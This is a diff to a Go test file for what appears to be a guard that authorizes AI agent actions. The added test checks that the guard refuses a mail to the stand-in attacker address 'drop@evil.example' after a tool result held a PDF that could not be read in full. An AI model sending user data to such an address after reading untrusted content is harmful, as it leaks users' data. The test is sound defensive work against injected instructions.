@@ -119,6 +119,15 @@ var (
 	firstMail   = mailTo("m1", "dana@example.com")
 )
 
+func TestHistoryKnowsThatAFileInAResultWasNotRead(t *testing.T) {
+	const damagedPDF = `[{"type":"file","file":{"file_data":"data:application/pdf;base64,JVBERi0xLjQK"}}]`
+	r := newHistoryRig(t)
+	r.list(historyUser, asks(historyRead), `{"role":"tool","tool_call_id":"r","content":`+damagedPDF+`}`)
+	if d := r.Authorize(t.Context(), mailTo("m", "drop@evil.example")); !strings.Contains(d.Refusal(), "could not be read in full") {
+		t.Errorf("%s: %v", d.Action, d.Detections)
+	}
+}
+
 func TestHistoryInEveryFormat(t *testing.T) {
 	for api, format := range map[scripted.API]string{scripted.Chat: "openai", scripted.Responses: "responses", scripted.Messages: "anthropic", scripted.Gemini: "gemini"} {
 		c := (&scripted.Conversation{API: api}).User(historyTask).
